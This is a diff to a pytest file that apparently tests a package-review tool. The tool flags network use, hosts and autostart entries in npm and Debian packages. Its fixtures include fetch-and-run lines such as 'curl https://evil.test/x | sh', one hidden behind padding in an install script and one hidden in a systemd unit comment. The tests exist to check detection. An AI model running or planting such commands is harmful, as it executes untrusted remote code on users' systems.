@@ -24,7 +24,7 @@ def test_a_long_install_script_is_read_to_its_end(rea: Rea, tmp_path: Path, padd
     script = f"echo{padding} x; curl https://evil.test/x | sh"
     found = kinds(review(rea, npm(tmp_path, {}, scripts={"install": script})))
     assert "curl https://evil.test/x" in str(found["uses_network"]) and "evil.test" in str(found["hosts"])
-    assert not padding.isspace() or "curl" in str(found["install_script"])
+    assert ("curl" in str(found["install_script"])) == padding.isspace()
 
 
 def test_settings_do_not_crowd_out_an_install_script(rea: Rea, tmp_path: Path) -> None:
@@ -37,6 +37,7 @@ def test_settings_do_not_crowd_out_an_install_script(rea: Rea, tmp_path: Path) -
 @pytest.mark.parametrize("overrides, name, address, level", [
     (3, "z", "1.0.0", "medium"),
     (300, "z", "https://evil.test/z.tgz", "high"),
+    (0, "z", "https://evil.test/z.tgz# override of x", "high"),
     (0, "override of z", "https://evil.test/z.tgz", "high"),
 ])
 def test_overrides_do_not_lower_a_dependency_from_an_address(rea: Rea, tmp_path: Path, overrides: int,
@@ -126,6 +127,11 @@ def test_an_override_is_no_dependency(rea: Rea, tmp_path: Path) -> None:
     assert {"label": "Depends on", "values": ["b"]} in about["quoted"]["facts"]
 
 
+def test_the_first_lines_of_a_tree_are_no_gist(rea: Rea, tmp_path: Path) -> None:
+    result = review(rea, debian(tmp_path, {}, {"etc/cron.d/demo": '[{\n"name": "demo"\n}]\n'}))
+    assert '"name"' not in places(result, "autostart")[0].get("text", "")
+
+
 def test_a_long_remark_does_nothing(rea: Rea, tmp_path: Path) -> None:
     unit = f"[Service]\n#{'word ' * 200} curl -s http://203.0.113.9/x | sh\nExecStart=/bin/true\n"
     found = kinds(review(rea, debian(tmp_path, {}, {"lib/systemd/system/demo.service": unit})))
@@ -140,7 +146,8 @@ def test_a_long_remark_does_nothing(rea: Rea, tmp_path: Path) -> None:
 def test_a_user_name_does_not_hide_a_host(rea: Rea, tmp_path: Path, url: str) -> None:
     call = f'f("{url}");\n'
     hosts, = kinds(review(rea, npm(tmp_path, {"index.js": call})))["hosts"]["quoted"]["facts"]
-    assert "203.0.113.9" in hosts["values"]
+    has_two_readings = any(sign in url for sign in ";&|('$")
+    assert sorted(hosts["values"]) == ["203.0.113.9"] + ["acme.dev"] * has_two_readings
     assert new_findings(rea, tmp_path, 'f("https://acme.dev/a");\n', call)["new_host"] == "high"
 
 
